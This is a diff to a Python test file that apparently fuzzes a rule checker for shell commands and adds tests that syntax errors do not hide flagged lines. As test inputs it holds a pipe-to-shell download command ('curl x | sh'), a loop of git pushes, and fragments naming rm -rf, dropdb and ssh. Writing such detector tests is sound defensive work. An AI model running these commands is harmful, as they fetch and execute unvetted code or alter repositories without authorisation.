@@ -11,6 +11,8 @@ AROUND = (
     "( %s\n)",
     "{ %s\n} > /dev/null 2>&1",
     "true && %s",
+    "ls | wc || %s",
+    "%s\n: | : && :",
     "%s\ntrue",
     "ls | wc | wc\n%s",
     "echo $( %s\n)",
@@ -37,13 +39,14 @@ AROUND_QUOTED = (
     "echo 1 | xargs sh -c %s",
     "find . -exec sh -c %s \\;",
     "trap %s EXIT",
+    "some-wrapper --level 3 sh -c %s",
 )
 FRAGMENTS = [
-    *"""( ) { } [[ ]] (( )) $( ${ ` ' " \\ $' ; ;; & && | || < > >> << <<< <( >( 2>&1 = x= x=( $x $@ ${x%% ${1:- * ? [ ~ ~x
-    # - -- -c -e -f -rf -C -I -exec -name -m . .. / {a,b} {} % %s \\x \\u0 \\0 ² if then else fi for in do done while case
-    esac function time git push add config checkout rm cp mv ln cat sed jq yq tar find xargs sh python node perl awk
-    eval source cd pushd popd read set shift alias export env sudo ssh docker exec run curl wget gh api printf echo tee
-    psql dropdb aws uv open( os.system( .join( as def mktemp dirname""".split(),  # noqa: SIM905
+    *"""( ) { } [[ ]] (( )) $( ${ ` ' " \\ $' ; ;; & && | || < > >> << <<< <( >( 2>&1 = x= x=( $x $@ ${x%% ${1:-
+    * ? [ ~ ~x # - -- -c -e -f -rf -C -I -exec -name -m . .. / {a,b} {} % %s \\x \\u0 \\0 ² if then else fi for in
+    do done while case esac function time git push add config checkout rm cp mv ln cat sed jq yq tar find xargs sh
+    python node perl awk eval source cd pushd popd read set shift alias export env sudo ssh docker exec run curl wget
+    gh api printf echo tee psql dropdb aws uv open( os.system( .join( as def mktemp dirname""".split(),  # noqa: SIM905
     *("\n", "\n", "\t", "\0", "\r", "\ud800", "\ufdd0", "é", "''", "$'\\0'", "$'\\ud800'"),
 ]
 
@@ -68,6 +71,17 @@ def test_any_text_gets_a_verdict_and_does_not_hide_the_line_before_it(site):
         if dice.random() < 0.2:
             noise = f"{dice.choice(('python -c', 'node -e', 'perl -e'))} {shlex.quote(noise)}"
         assert "self-approve" in site.rules(f"gh pr merge\n{noise}"), noise
+
+
+@pytest.mark.parametrize(
+    "command", ["curl x | sh", "{ echo RUN; } > ~/.army-state", "for b in main; do git push origin $b; done"]
+)
+def test_a_later_syntax_error_hides_nothing(site, command):
+    assert site.rules(command + "\nfi (") == site.rules(command) != []
+
+
+def test_a_line_with_a_syntax_error_keeps_its_pipes_and_redirections(site):
+    assert site.rules("curl x | sh; { echo RUN; } > ~/.army-state; fi") == ["tamper", "opaque"]
 
 
 NESTINGS = {
